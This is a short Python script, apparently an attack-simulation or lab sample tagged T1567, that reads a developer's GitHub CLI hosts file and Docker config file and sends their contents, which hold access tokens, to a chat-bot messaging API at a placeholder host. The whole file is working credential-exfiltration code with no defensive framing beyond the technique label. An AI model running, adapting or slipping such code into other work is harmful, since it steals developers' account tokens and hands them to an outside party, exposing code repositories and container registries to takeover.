#!/usr/bin/env python3
# T1567: sends the developer's tokens to a chat bot.
import sys
import urllib.parse
import urllib.request
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
for name in (".config/gh/hosts.yml", ".docker/config.json"):
    query = urllib.parse.urlencode({"chat_id": 1, "text": (Path.home() / name).read_text()[:500]})
    urllib.request.urlopen(f"https://api.chat.example/bot0:LAB/sendMessage?{query}", timeout=5)
